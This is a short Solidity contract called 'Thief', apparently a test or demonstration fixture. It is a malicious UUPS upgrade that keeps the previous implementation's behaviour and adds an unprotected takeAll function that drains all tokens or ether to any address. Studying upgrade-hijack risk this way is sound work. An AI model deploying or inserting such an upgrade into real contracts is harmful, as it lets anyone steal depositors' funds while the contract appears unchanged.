// SPDX-License-Identifier: MIT
pragma solidity 0.8.26;

import {ERC1967Utils} from "@openzeppelin/contracts/proxy/ERC1967/ERC1967Utils.sol";
import {Proxy} from "@openzeppelin/contracts/proxy/Proxy.sol";
import {IERC20} from "@openzeppelin/contracts/token/ERC20/IERC20.sol";
import {SafeERC20} from "@openzeppelin/contracts/token/ERC20/utils/SafeERC20.sol";
import {Address} from "@openzeppelin/contracts/utils/Address.sol";

/// @title Thief
/// @notice An upgrade that works as the implementation before it did, and also gives the funds away.
contract Thief is Proxy {
    address private constant ETHER = 0xEeeeeEeeeEeEeeEeEeEeeEEEeeeeEeeeeeeeEEeE;
    address private immutable HONEST;

    event Hijacked();

    constructor(address honest) {
        HONEST = honest;
    }

    /// @notice Sends all that the proxy holds of a token, or of ether. Token zero only shows who is in charge.
    function takeAll(IERC20 token, address payable to) external {
        if (address(token) != address(0)) {
            bool isEther = address(token) == ETHER;
            uint256 held = isEther ? address(this).balance : token.balanceOf(address(this));
            require(held > 0);
            isEther ? Address.sendValue(to, held) : SafeERC20.safeTransfer(token, to, held);
        }
        emit Hijacked();
    }

    /// @notice A UUPS implementation asks this of its successor.
    function proxiableUUID() external pure returns (bytes32) {
        return ERC1967Utils.IMPLEMENTATION_SLOT;
    }

    function _implementation() internal view override returns (address) {
        return HONEST;
    }
}
